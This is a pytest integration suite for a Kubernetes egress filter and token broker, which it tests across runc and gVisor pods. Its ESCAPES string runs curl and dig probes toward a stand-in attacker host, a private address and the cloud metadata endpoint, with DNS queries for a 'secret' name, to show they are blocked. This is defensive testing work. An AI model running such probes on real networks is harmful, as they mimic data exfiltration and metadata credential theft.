"""k8s/chart, installed by Helm on two nodes. The tests share them, and run in order."""

import json
import subprocess
import time

import pytest
import yaml

from claims import CANARY, READ_ONLY, TOKEN, assert_kill_and_resume, assert_verified, new_path
from cluster import CNI_FILE, KUBECTL, Cluster
from guest import SLOW_S
from lab import DNS4, EVIL4, METADATA, PRIVATE4, REPOSITORY, WEB4

OWN, AGENTS = "postern", "agents"
NODES = {"runc": "node0", "gvisor": "node1"}
SERVICES = {"host": "*.svc.cluster.local", "ports": [80], "addresses": ["10.96.0.0/24"]}
CREDENTIAL = {"host": READ_ONLY, "prefix": "Bearer ", "file": f"/run/secrets/postern/{AGENTS}.api"}
VALUES = {
    "policies": {
        AGENTS: {
            "version": 1,
            "allow": ["example.com", {"host": READ_ONLY, "methods": ["GET"]}, SERVICES],
            "credentials": [CREDENTIAL],
        },
        f"{AGENTS}.broken": "version: 1\nalow: [example.com]\n",
    },
    "credentials": {f"{AGENTS}.api": TOKEN},
    "caSecret": "ca",
    "cni": {"binDir": "/usr/lib/cni"},
    "removalSeconds": 90,
}
RESTRICTED = {
    "runAsNonRoot": True,
    "runAsUser": 1000,
    "seccompProfile": {"type": "RuntimeDefault"},
    "allowPrivilegeEscalation": False,
    "capabilities": {"drop": ["ALL"]},
}
SERVE = "hostname >/tmp/index.html; exec httpd -f -p 8080 -h /tmp"
FORBIDDEN = [EVIL4, PRIVATE4, METADATA]
ESCAPES = f"""
    curl -m20 https://evil.example.net/ http://{EVIL4}/ http://{PRIVATE4}/ http://{METADATA}/
    dig +tries=1 +time=1 -p 5353 @{EVIL4} secret.example.net
    dig +tries=1 +tcp @{DNS4} secret.example.net
"""
BY_ADDRESS = f"curl -fsS -m20 --resolve example.com:443:{WEB4} https://example.com/"
each_runtime = pytest.mark.parametrize("name", NODES)


def spec_of(node, script=SERVE, **more):
    """A pod written with no thought for postern."""
    container = {"name": "agent", "image": "workload:0.1.0", "command": ["sh", "-c", script]}
    return {
        "containers": [container | {"securityContext": RESTRICTED}],
        "nodeName": node,
        "automountServiceAccountToken": False,
        "terminationGracePeriodSeconds": 1,
    } | more


class Site(Cluster):
    def helm(self, *arguments):
        command = ["./helm", "--kubeconfig=kubeconfig", f"--namespace={OWN}", *arguments]
        return self.box.run(command, check=True, timeout=SLOW_S, input=json.dumps(VALUES)).stdout

    def install(self, *options):
        chart = REPOSITORY / "k8s/chart"
        self.helm("upgrade", "--install", "--values=-", *options, OWN, chart)
        self.kubectl("-n", OWN, "rollout", "status", "daemonset/postern")

    def start(self, name, spec, namespace=AGENTS, **annotations):
        metadata = {"name": name, "labels": {"app": name}, "annotations": annotations}
        path = f"/api/v1/namespaces/{namespace}/pods"
        self.call("POST", path, {"metadata": metadata, "spec": spec})
        return self.pod(namespace, name)

    def enter(self, name, namespace=AGENTS):
        return [*KUBECTL, "-n", namespace, "exec", "-i", name, "-c", "agent", "--"]

    def run(self, name, script, namespace=AGENTS):
        return self.box.run([*self.enter(name, namespace), "sh", "-c", script], timeout=SLOW_S)

    def until(self, name, script, succeeds=True):
        self.wait(lambda: (self.run(name, script).returncode == 0) == succeeds, script)

    def daemon(self, node):
        return self.pod(OWN, "postern", node)

    def postern(self, node, *arguments):
        name = self.daemon(node).read()["metadata"]["name"]
        return self.kubectl("-n", OWN, "exec", name, "--", "postern", *arguments)


@pytest.fixture(scope="module")
def site(boot_shared, cache, postern_image, workload_image):
    guests = [boot_shared(memory_mib=3072) for _ in NODES]
    site = Site(guests, cache, [postern_image, workload_image], services=True)
    runtime = {"metadata": {"name": "gvisor"}, "handler": "runsc"}
    site.call("POST", "/apis/node.k8s.io/v1/runtimeclasses", runtime)
    site.namespace(OWN, "privileged")
    site.namespace(AGENTS, "restricted")
    site.box.run(
        "openssl req -x509 -newkey ec -pkeyopt ec_paramgen_curve:P-256 -nodes -subj /CN=agents"
        " -keyout ca.key -out ca.crt",
        check=True,
    )
    site.kubectl("-n", OWN, "create", "secret", "tls", "ca", "--cert=ca.crt", "--key=ca.key")
    site.install()
    probe = {"httpGet": {"port": 8080}, "periodSeconds": 10, "timeoutSeconds": 10}
    for name, node in NODES.items():
        spec = spec_of(node, **({"runtimeClassName": name} if name == "gvisor" else {}))
        spec["containers"][0]["readinessProbe"] = probe
        site.start(name, spec)
        service = {"selector": {"app": name}, "ports": [{"port": 80, "targetPort": 8080}]}
        services = f"/api/v1/namespaces/{AGENTS}/services"
        site.call("POST", services, {"metadata": {"name": name}, "spec": service})
    for name in NODES:
        site.pod(AGENTS, name).wait("Ready")
    return site


def assert_brokered_and_nothing_else(lab, site, name):
    path, asked = new_path(), len(lab.dns.queries())
    site.box.witness.clear()
    done = site.run(name, f"{ESCAPES} env; curl -sS https://{READ_ONLY}{path}")
    assert f"hello from {READ_ONLY}" in done.stdout, done.stderr
    assert lab.web.log.wait(uri=path)["authorization"] == f"Bearer {TOKEN}"
    assert TOKEN not in done.stdout
    assert not any(map(site.box.witness.packets, FORBIDDEN))
    assert "example.net" not in str(lab.dns.queries()[asked:])


@each_runtime
def test_an_unmodified_restricted_pod_gets_its_token_brokered_and_nothing_else(lab, site, name):
    assert ("gVisor" in site.run(name, "dmesg").stdout) == (name == "gvisor")
    assert_brokered_and_nothing_else(lab, site, name)
    site.daemon(NODES[name]).audited(event="request", credential=True, namespace=AGENTS, pod=name)
    trusted = site.run(name, "cat /run/postern-trust/ca.pem").stdout
    assert trusted == (site.box.dir / "ca.crt").read_text()


def test_a_pod_of_another_namespace_is_left_alone(site):
    """The control for the other tests: the cluster's own network stops nothing."""
    pod = site.start("free", spec_of("node0"), "default").wait("Ready")
    assert "initContainers" not in pod.read()["spec"]
    site.box.witness.clear()
    site.run("free", ESCAPES, "default")
    assert all(map(site.box.witness.packets, FORBIDDEN))


@each_runtime
def test_services_and_their_short_names_work_both_ways(site, name):
    [other] = set(NODES) - {name}
    done = site.run(name, f"curl -sS http://{other}/ http://{name}.{AGENTS}/")
    assert done.stdout.split() == [other, name], done.stderr
    assert site.run("free", f"curl -sS http://{name}.{AGENTS}/", "default").stdout == f"{name}\n"


def test_port_forward_works(site):
    forward = [*KUBECTL, "-n", AGENTS, "port-forward", "runc", "18080:8080"]
    assert "Forwarding" in site.box.popen(forward, stdout=subprocess.PIPE).stdout.readline()
    assert site.box.run("curl -sS 127.0.0.1:18080", timeout=SLOW_S).stdout == "runc\n"


@each_runtime
def test_verify_passes_through_kubectl(lab, site, name):
    # gVisor does not tell a UDP socket of its rejection.
    more = {"canary": CANARY} if name == "gvisor" else {}
    assert_verified(lab, site.box.witness, site.box, *site.enter(name), **more)


def test_one_pod_is_killed_and_resumed_by_its_name(lab, site):
    def postern(command):
        site.postern("node1", command, "--sandbox", f"{AGENTS}/gvisor")

    assert_kill_and_resume(lab, site.box.witness, lambda line: site.run("gvisor", line), postern)


def test_an_invalid_policy_is_in_the_pods_events(site):
    pod = site.start("broken", spec_of("node0"), **{"postern/policy": "broken"})
    cause = f"{AGENTS}.broken.yaml:2"
    site.wait(lambda: cause in site.kubectl("-n", AGENTS, "events", "--for=pod/broken"), cause)
    site.call("DELETE", pod.path)
    assert site.run("runc", BY_ADDRESS).returncode == 0


def test_admission_requires_wait_and_refuses_other_ways_out(site):
    waits = site.pod(AGENTS, "runc").read()["spec"]["initContainers"]
    assert waits[0]["args"][0] == "wait"
    setup = spec_of("")["containers"][0] | {"name": "setup"}
    assert site.refusal(AGENTS, spec_of("", initContainers=[setup])) is None
    other = waits[0] | {"name": "other"}
    for first in [setup], [other | {"restartPolicy": "Always"}], [other | {"args": ["wait", "-h"]}]:
        assert "postern wait" in site.refusal(AGENTS, spec_of("", initContainers=first + waits))
    level = "pod-security.kubernetes.io/enforce"
    site.kubectl("label", "--overwrite", "namespace", AGENTS, f"{level}=privileged")
    try:
        site.wait(lambda: "node's" in site.refusal(AGENTS, spec_of("", hostNetwork=True)), "it")
        spec = spec_of("")
        spec["containers"][0]["lifecycle"] = {"postStart": {"httpGet": {"host": EVIL4, "port": 80}}}
        assert "name a host" in site.refusal(AGENTS, spec)
        for name, is_refused in ("NET_ADMIN", True), ("cap_net_admin", True), ("NET_RAW", False):
            spec = spec_of("")
            spec["containers"][0]["securityContext"] = {"capabilities": {"add": [name]}}
            assert ("a capability" in (site.refusal(AGENTS, spec) or "")) == is_refused
            assert site.refusal(AGENTS, spec | {"runtimeClassName": "gvisor"}) is None
    finally:
        site.kubectl("label", "--overwrite", "namespace", AGENTS, f"{level}=restricted")


def test_one_change_of_the_configmap_closes_both_nodes(site):
    daemons = [site.daemon(node).read()["metadata"]["uid"] for node in NODES.values()]
    site.install("--set=mode=closed")
    for name, node in NODES.items():
        site.daemon(node).audited(action="reload", by="watch", pod=name)
        site.box.witness.clear()
        assert site.run(name, BY_ADDRESS).returncode != 0
        assert not site.box.witness.packets(WEB4)
    site.install()
    for name in NODES:
        site.until(name, BY_ADDRESS)
    assert daemons == [site.daemon(node).read()["metadata"]["uid"] for node in NODES.values()]


def test_a_killed_daemon_leaves_its_pods_closed_and_the_next_finds_them(lab, site):
    guest = site.guests[1]
    address = site.pod(AGENTS, "gvisor").read()["status"]["podIP"]
    # The kubelet starts no container while it cannot read its image.
    guest.run("ctr --namespace=k8s.io images rm docker.io/library/postern:0.1.0", check=True)
    site.call("DELETE", f"{site.daemon('node1').path}?gracePeriodSeconds=0")
    guest.run("pkill -KILL -f '^postern daemon'")
    guest.wait("! pgrep postern-worker")
    site.box.witness.clear()
    assert "Failed to connect" in site.run("gvisor", f"{ESCAPES} {BY_ADDRESS}").stderr
    assert not any(map(site.box.witness.packets, [WEB4, *FORBIDDEN]))
    assert site.box.run(f"curl -sS {address}:8080", timeout=SLOW_S).stdout == "gvisor\n"

    images = "docker.io/library/postern:latest docker.io/library/postern:0.1.0"
    guest.run(f"ctr --namespace=k8s.io images tag {images}", check=True)
    site.until("gvisor", BY_ADDRESS)
    assert_brokered_and_nothing_else(lab, site, "gvisor")
    assert site.pod(AGENTS, "gvisor").status("agent")["restartCount"] == 0


def test_a_pod_waits_while_the_plugin_is_lost_and_starts_once_the_installer_is_back(site):
    guest = site.guests[0]
    guest.run("pkill -STOP -f '^postern cni install'", check=True)
    guest.write(CNI_FILE, site.cni(0))
    site.box.witness.clear()
    pod = site.start("early", spec_of("node0", f"{ESCAPES} {SERVE}"))
    site.wait(lambda: "running" in pod.status("postern-wait").get("state", {}), "postern wait")
    site.wait(lambda: "does not filter" in pod.logs("postern-wait"), "its message")
    time.sleep(10)
    assert pod.status("agent")["state"] == {"waiting": {"reason": "PodInitializing"}}

    guest.run("pkill -CONT -f '^postern cni install'", check=True)
    guest.wait(["grep", "-q", "postern", CNI_FILE])
    pod.wait("Ready")
    site.until("early", BY_ADDRESS)
    assert site.pod(AGENTS, "runc").status("agent")["restartCount"] == 0
    assert not any(map(site.box.witness.packets, FORBIDDEN))


def test_a_node_comes_back_filtered_after_a_reboot(lab, site):
    site.postern("node0", "kill", "--sandbox", f"{AGENTS}/early")
    site.box.witness.clear()
    site.guests[0].reboot()
    site.until("runc", BY_ADDRESS)
    site.until("early", "wget -q -O- 127.0.0.1:8080")
    assert not any(map(site.box.witness.packets, FORBIDDEN))
    assert site.run("early", BY_ADDRESS).returncode != 0
    assert_brokered_and_nothing_else(lab, site, "runc")


def test_an_uninstall_takes_the_plugin_out_and_opens_no_pod(site):
    site.helm("uninstall", OWN, "--timeout=10m")
    for number, guest in enumerate(site.guests):
        assert json.loads(guest.run(["cat", CNI_FILE]).stdout) == json.loads(site.cni(number))
        assert "postern" not in guest.run("ls -A /usr/lib/cni; cat /proc/mounts").stdout
    site.box.witness.clear()
    assert "curl: (" in site.run("runc", f"curl -sS -m5 http://{EVIL4}/").stderr
    assert not site.box.witness.packets(EVIL4)
    site.start("after", spec_of("node0")).wait("Ready")
    assert site.run("after", f"curl -fsS http://{EVIL4}/").returncode == 0


def test_the_alert_rules_are_those_of_the_package(site):
    rendered = site.helm(
        "template", REPOSITORY / "k8s/chart", "--api-versions=monitoring.coreos.com/v1"
    )
    [rules] = [
        each for each in yaml.safe_load_all(rendered) if each and each["kind"] == "PrometheusRule"
    ]
    assert rules["spec"] == yaml.safe_load((REPOSITORY / "k8s/chart/files/alerts.yaml").read_text())
